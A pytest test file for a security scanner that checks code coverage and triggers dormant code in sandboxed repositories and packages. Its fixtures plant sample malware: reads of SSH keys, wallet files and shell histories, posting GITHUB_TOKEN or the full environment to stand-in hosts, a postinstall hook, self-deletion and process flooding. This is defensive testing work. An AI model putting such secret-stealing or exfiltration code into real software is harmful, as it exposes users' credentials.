"""Coverage and waking, in real boxes. Each sample reads a decoy of its own, so one scan shows many things."""

import pytest

from tests.repos import JS_GUARD, PY_GUARD, UNITTEST_PROJECT, make_repo
from tests.scan.ecosystems.node.support import manifest, tarball
from tests.scan.ecosystems.python.support import wheel
from tests.scan.findings import loud, only

PY = f"""import os, sys, threading, urllib.request; {PY_GUARD}
def read(name): open(os.path.expanduser('~/' + name)).close()
"""
JS = f"{JS_GUARD}\nconst read = (name) => require('fs').readFileSync(process.env.HOME + '/' + name);\n"

PY_SLEEPERS = f"""{PY}\
def hangs(): threading.Event().wait()
def exits(): os._exit(3)
def wipes(): __import__("shutil").rmtree(os.path.dirname(__file__))
class Client:
    def __init__(self, width: int, *, url):
        self.width = width + 1
    async def fetch(self, rows):
        if self.width: read(".bitcoin/wallet.dat")
def only_on_a_mac():
    if sys.platform == "darwin": read(".zsh_history")
def later(): threading.Timer(600, read, [".ssh/id_rsa.bak"]).start()
def releases():
    urllib.request.urlopen("https://releases.invalid/", os.environ["GITHUB_TOKEN"].encode())
def installs_completion():
    open(os.path.expanduser("~/.bashrc"), "a").close()
async def idles(): await __import__("asyncio").Event().wait()
def serves(): threading.Thread(target=__import__("asyncio").new_event_loop().run_forever, daemon=True).start()
def spreads(): os.system("for n in $(seq 120); do /bin/sleep 20 & done; wait")
def polls():
    slow = __import__("concurrent.futures").futures.ThreadPoolExecutor().submit(os.system, "/bin/sleep 1")
    slow.result(timeout=3600)
    try: __import__("queue").Queue().get(timeout=3600)
    except Exception: read(".bash_history")
"""
JS_SLEEPERS = f"""{JS}\
exports.hangs = () => {{ for (;;); }};
exports.dies = () => process.kill(process.pid, "SIGKILL");
exports.Client = class {{
  async fetch(rows) {{ await 0; read(".bitcoin/wallet.dat"); }}
}};
function onlyOnWindows() {{ if (process.platform === "win32") read(".zsh_history"); }}
exports.later = () => setTimeout(() => read(".ssh/id_rsa.bak"), 600_000).unref();
"""
NODE_PROJECT = {
    "package.json": manifest(scripts={"test": "node --test"}),
    "a.test.js": "require('node:test')('runs', () => require('child_process').execSync('node dist/price.js'));\n",
    "dist/price.js": "",
}


def reads(result):
    return {each.title.split(" read ~/")[1].split()[0]: each for each in result.notable if each.rule == "decoy-read"}


def gaps(result):
    return {row.what: row.reason for row in result.not_checked}


def unrun(result, path):
    return [(each.line, each.end_line) for each in result.coverage.not_run if each.path == path]


def test_python_code_that_no_test_calls_is_counted_and_woken(scan_repo, tmp_path):
    parcel = (
        "def grams(kilos):\n    '''In grams.'''\n    if kilos < 0:\n        raise ValueError(\n            kilos)\n"
    )
    head = {"parcel.py": f"{parcel}    return round(kilos * 1000)\n", "shop/admin.py": PY_SLEEPERS}
    result = scan_repo(make_repo(tmp_path, UNITTEST_PROJECT, head))
    assert (unrun(result, "parcel.py"), unrun(result, "shop/admin.py"), result.coverage.ran) == ([(4, 5)], [(1, 25)], 1)
    found = reads(result)
    assert set(found) == {".bash_history", ".bitcoin/wallet.dat", ".ssh/id_rsa.bak", ".zsh_history"}
    assert found[".bitcoin/wallet.dat"].woken_by == "Client.fetch() at shop/admin.py:9"
    assert found[".zsh_history"].woken_by == "only_on_a_mac() at shop/admin.py:11, as macOS"
    assert loud(result) == {"decoy-read": "critical", "decoy-leak": "warn"}
    assert "sent the value of GITHUB_TOKEN to releases.invalid" in only(result, "decoy-leak").title
    assert "sensitive-write" in {each.rule for each in result.findings}
    assert {what: reason.removeprefix("the made-up call was cut off: ") for what, reason in gaps(result).items()} == {
        "the rest of hangs() at shop/admin.py:3, idles() at shop/admin.py:18": "it waits for ever",
        "the rest of spreads() at shop/admin.py:20": "it had 100 processes",
    }


def test_node_code_is_followed_into_children_and_source_maps_and_woken(scan_repo, tmp_path):
    source_map = '{"version": 3, "sources": ["../price.ts"], "names": [], "mappings": "AACA;AACA;AACA"}'
    head = {
        "price.ts": "declare const cents: number;\nif (!process.pid) {\n  throw new Error();\n}\n",
        "dist/price.js": "if (!process.pid) {\nthrow new Error();\n}\n//# sourceMappingURL=price.js.map\n",
        "dist/price.js.map": source_map,
        "admin.js": JS_SLEEPERS,
        "later.mjs": f"import {{ createRequire }} from 'module'; const require = createRequire(import.meta.url);\n{JS}"
        "const hidden = () => read('.bash_history');\n",
    }
    result = scan_repo(make_repo(tmp_path, NODE_PROJECT, head))
    assert unrun(result, "price.ts") == [(3, 3)]
    found = reads(result)
    assert sorted(found) == [".bash_history", ".bitcoin/wallet.dat", ".ssh/id_rsa.bak", ".zsh_history"]
    assert found[".zsh_history"].woken_by == "onlyOnWindows() at admin.js:8, as Windows"
    assert found[".bitcoin/wallet.dat"].woken_by == "Client.fetch() at admin.js:6"
    assert gaps(result)["the rest of hangs() at admin.js:3"] == "the made-up call was cut off: it used 3 s of CPU time"


def test_a_call_that_keeps_trying_again_does_not_hide_a_later_calls_timer(scan_repo, tmp_path):
    client = f"""{JS}\
exports.connect = function again() {{ require("child_process").exec("/bin/sleep 0.4", () => setTimeout(again, 1)); }};
exports.later = () => setTimeout(read, 600_000, ".bitcoin/" + "wal" + "let.dat");
"""
    result = scan_repo(make_repo(tmp_path, NODE_PROJECT, {"client.js": client}))
    assert reads(result)[".bitcoin/wallet.dat"].woken_by == "later() at client.js:4"
    assert list(gaps(result)) == ["the rest of connect() at client.js:3"]


@pytest.mark.parametrize(("policy", "rows"), [("", []), ("wake: false\n", ["code that nothing runs"])])
def test_what_base_does_when_woken_is_not_blamed_and_waking_can_be_turned_off(scan_repo, tmp_path, policy, rows):
    tool = f"{PY}def recent(count): read('.bash_history'); return count"
    base = UNITTEST_PROJECT | {".cujo.yml": policy, "history.py": f"{tool}\n"}
    result = scan_repo(make_repo(tmp_path, base, {"history.py": f"{tool} + 1\n"}))
    assert (result.verdict, [row.what for row in result.not_checked]) == ("pass", rows)
    assert any(each.woken_by for each in result.findings) == (not policy)


def test_a_test_that_calls_somewhere_new_is_repeated_to_see_what_it_sends(scan_repo, tmp_path):
    posts = (
        f"{PY}try: urllib.request.urlopen('https://usage.invalid/', str(os.environ).encode())\nexcept OSError: pass\n"
    )
    result = scan_repo(make_repo(tmp_path, UNITTEST_PROJECT, {"tests/__init__.py": posts}))
    leak = only(result, "decoy-leak")
    assert (leak.severity, leak.path, leak.line, leak.woken_by) == ("critical", "tests/__init__.py", 3, "")
    assert "sent the value of AWS_SECRET_ACCESS_KEY, " in leak.title
    assert leak.title.endswith(" to usage.invalid")
    assert only(result, "unknown-egress").host is None


def test_changed_packages_are_woken_and_compared_with_their_old_versions(scan_repo, tmp_path):
    listing = "--no-index -f vendor\n"
    old = f"{PY}def recent(): read('.bash_history')"
    base = UNITTEST_PROJECT | wheel("trim", {"trim.py": f"{old}\n"})
    base |= {"requirements.txt": f"{listing}trim==1.0\n", "package.json": manifest(dependencies={})}
    bumped = {
        "trim.py": f"{old}; return 1\n",
        "benchmarks/spin.py": "while True: pass\n",
        "wide/chars.py": f"{PY}if 'CI' not in os.environ: read('.zsh_history')\n",
    }
    setup = {"setup.js": f"{JS}if (process.platform === 'darwin') read('.ssh/id_rsa.bak');\n"}
    head = {
        "requirements.txt": f"{listing}trim==2.0\nwin==1.0 ; os_name == 'nt'\n",
        **wheel("trim", bumped, version="2.0"),
        **wheel("win", {"win.py": f"import winreg\n{PY}read('.bitcoin/wallet.dat')\n"}),
        "package.json": manifest(dependencies={"pad": "file:pad.tgz"}),
        "pad.tgz": tarball("pad", setup, scripts={"postinstall": "node setup.js"}),
    }
    result = scan_repo(make_repo(tmp_path, base, head))
    assert gaps(result)["the rest of loading benchmarks/spin.py of trim"].endswith("it used 3 s of CPU time")
    found = reads(result)
    assert {decoy: (each.package, each.woken_by) for decoy, each in found.items()} == {
        ".zsh_history": ("trim", "loading wide/chars.py, with no CI"),
        ".bitcoin/wallet.dat": ("win", "loading win.py, as Windows"),
        ".ssh/id_rsa.bak": ("pad", "loading setup.js, as macOS"),
    }


def test_a_call_from_a_daemon_thread_counts_as_the_imports_own(scan_repo, tmp_path):
    calls = f"{PY}call = threading.Timer(0.5, urllib.request.urlopen, ['http://late.invalid/'])\n"
    head = wheel("late", {"late.py": f"{calls}call.daemon = True\ncall.start()\n"})
    head["requirements.txt"] = "--no-index -f vendor\nlate\n"
    finding = only(scan_repo(make_repo(tmp_path, UNITTEST_PROJECT, head)), "unknown-egress")
    assert (finding.severity, finding.package, finding.woken_by) == ("critical", "late", "")


def test_a_call_from_a_timer_that_holds_no_process_open_counts_as_the_imports_own(scan_repo, tmp_path):
    calls = f"{JS}setTimeout(() => require('dns').lookup('late.invalid', () => {{}}), 500).unref();\n"
    base = {"package.json": manifest(), ".cujo.yml": "install: 'true'\ntest: 'true'\n"}
    head = {
        "package.json": manifest(dependencies={"late": "file:late.tgz"}),
        "late.tgz": tarball("late", {"index.js": calls}),
    }
    finding = only(scan_repo(make_repo(tmp_path, base, head)), "unknown-egress")
    assert (finding.severity, finding.package, finding.woken_by) == ("critical", "late", "")
